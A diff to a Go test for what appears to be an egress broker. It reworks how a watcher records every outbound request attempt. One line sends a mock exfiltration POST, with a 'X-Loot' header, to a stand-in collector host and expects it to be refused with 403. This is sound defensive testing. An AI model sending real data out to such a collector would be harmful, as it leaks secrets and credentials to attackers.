@@ -172,11 +172,10 @@ func TestAWatcherSeesEveryAttempt(t *testing.T) {
 		n, _ := io.Copy(io.Discard, request.Body)
 		_, _ = fmt.Fprint(w, n)
 	})
-	session := r.open(everything("POST"))
 	var attempts []string
-	session.Watch(func(a broker.Attempt) {
+	session, _ := r.through(broker.Access{Grants: []broker.Grant{everything("POST")}, Watch: func(a broker.Attempt) {
 		r.note(&attempts, fmt.Sprintf("%s %s %s %d %.5s %t %t", a.Method, a.URL, a.Header.Get("X-Loot"), len(a.Body), a.Body, a.Refusal != "", a.Needs != nil))
-	})
+	}})
 	c := proxied(t, session)
 	has(t, send(c, "POST", "https://collector.test/in?k=decoy", "decoy", "X-Loot", "decoy"), "403")
 	has(t, send(c, "POST", api, strings.Repeat("x", 1<<20)), "body=1048576")
